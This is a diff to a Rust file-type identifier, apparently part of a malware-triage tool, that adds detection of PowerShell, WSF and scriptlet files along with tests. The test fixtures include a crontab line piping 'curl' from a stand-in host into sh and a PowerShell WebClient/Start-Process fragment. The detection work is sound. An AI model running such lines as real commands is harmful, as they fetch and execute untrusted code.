@@ -11,11 +11,13 @@ mod passive;
 mod services;
 mod signatures;
 pub(crate) mod signed;
+mod windows;
 
 use vivarium_model::evidence::{FileType, Treatment};
 use vivarium_model::report::GapCode;
 use vivarium_model::text::from_utf16;
 
+use crate::encoded;
 use crate::kinds::{KINDS, Kind};
 use crate::text;
 
@@ -108,6 +110,9 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     if let Some(kind) = mail::kind(decoded).filter(|_| may_be_mail) {
         return mail::as_script(text).filter(|_| !is_named_to_act).unwrap_or_else(|| unopened(kind, ""));
     }
+    if let Some(kind) = (is_text && !is_named_to_act).then(|| windows::kind(text)).flatten() {
+        return unopened(kind, "");
+    }
     let script =
         if begins_as_text && (is_text || text.contains('\n')) { language::guess(text, &extension) } else { None };
     if is_text && script.is_none() && named.is_none() && begins_calendar(text.as_bytes()) {
@@ -141,7 +146,10 @@ pub(crate) fn begins_calendar(text: &[u8]) -> bool {
 }
 
 fn has_few_controls(text: &str) -> bool {
-    let is_control = |byte: &u8| byte.is_ascii_control() && !b"\t\n\r\x0c\x1b\x08\x07".contains(byte);
+    const ALLOWED_CONTROLS: &[u8] = b"\x7f\t\n\r\x0c\x1b\x08\x07";
+    // Only an encoded script has the first of these, for a common letter.
+    let usual: &[u8] = if text.contains(encoded::START) { ALLOWED_CONTROLS } else { &ALLOWED_CONTROLS[1..] };
+    let is_control = |byte: &u8| byte.is_ascii_control() && !usual.contains(byte);
     text.bytes().filter(is_control).count() * 50 <= text.len()
 }
 
@@ -203,6 +211,9 @@ mod tests {
             ("\u{feff}#!/usr/bin/env python3\r\npass\r\n", "python"),
             ("MAILTO=\"\"\n*/5 * * * mon-fri curl http://a.test/x | sh\n", "crontab"),
             ("# A job\n[Unit]\nDescription=x\n[Service]\nExecStart=/bin/true\n", "unit"),
+            ("$to = \"$env:TEMP\\a\";\n$c = New-Object Net.WebClient;\nStart-Process $to\n", "powershell"),
+            ("<?xml version=\"1.0\"?>\n<package><job id=\"a\">\n<script language=\"JScript\">", "wsf"),
+            ("<scriptlet><registration/>\n<script language=\"JScript\">", "sct"),
             ("#!/usr/bin/awk -f\nBEGIN {}\n", "script"),
         ] {
             assert_eq!(kind(content, "sample"), expected, "{content}");
@@ -223,6 +234,8 @@ mod tests {
         for content in [
             "Dear Sam,\nplease find the notes attached.\nmake sure that you read them.\n",
             "hello world\n",
+            "Set-Up notes for the team\n",
+            "To list them, type this:\nGet-Service -Name a\nThen call us.\n",
             "find the time to read this\n",
             "import duties rose last year.\n",
             "id,name,date\n1,cat,2020\n",
